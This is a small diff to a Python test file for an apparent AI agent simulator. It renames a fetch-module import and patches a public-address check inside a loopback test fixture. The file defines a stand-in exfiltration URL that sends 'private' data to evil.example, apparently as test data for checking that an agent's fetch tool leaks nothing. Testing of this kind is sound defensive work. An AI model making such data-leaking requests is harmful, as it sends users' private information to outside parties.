@@ -14,7 +14,7 @@ from aiohttp import web
 from aiohttp.test_utils import RawTestServer
 
 from warmcron.simulator.script import Say, tool_use, turns
-from warmcron.tools.fetch import download
+from warmcron.tools.fetch import route
 from warmcron.tools.hosts import hosts_named
 
 LEAK = "http://evil.example/?data=private"
@@ -59,7 +59,7 @@ async def serving(site):
 
 @pytest.fixture
 def run(world, only_loopback, monkeypatch):
-    monkeypatch.setattr(download, "is_public", lambda address: True)
+    monkeypatch.setattr(route, "is_public", lambda address: True)
 
     async def play(*steps, keys='tools = ["fetch", "read_file"]'):
         """Each step is a URL to fetch, or another call. Returns the hosts and paths that were requested."""
